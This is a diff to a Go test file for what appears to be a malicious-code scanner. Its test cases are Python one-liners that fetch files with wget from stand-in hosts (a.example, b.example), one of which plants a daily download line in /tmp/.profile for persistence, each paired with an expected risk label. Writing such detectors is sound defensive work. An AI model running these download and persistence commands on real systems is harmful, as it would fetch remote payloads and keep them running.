@@ -30,6 +30,10 @@ func TestARunIsSummedUp(t *testing.T) {
 			"critical [callback download] [a.example b.example]"},
 		{`os.system('echo "@daily wget http://a.example/x" >/tmp/.profile')`,
 			"critical [download persistence] [http://a.example/x]"},
+		{"os.system('wget http://a.example/v.$ARCH')", "critical [download] [a.example]"},
+		{"os.system('f=v.$(nosuchtool); wget http://a.example/$f')", "critical [download] [a.example]"},
+		{"os.system('wget http://a.example/v.{arch} http://b.example/%s')", "critical [download] [a.example b.example]"},
+		{`os.system('[ -z "$A" ] && wget $OPTS http://a.example/${B:-x}')`, "critical [download] [http://a.example/x]"},
 		{"requests.get(f'http://a.example/{scipy.f()}')", "high [callback] [a.example]"},
 	} {
 		code, want := "import os, requests, scipy, time\n"+c.code, c.want
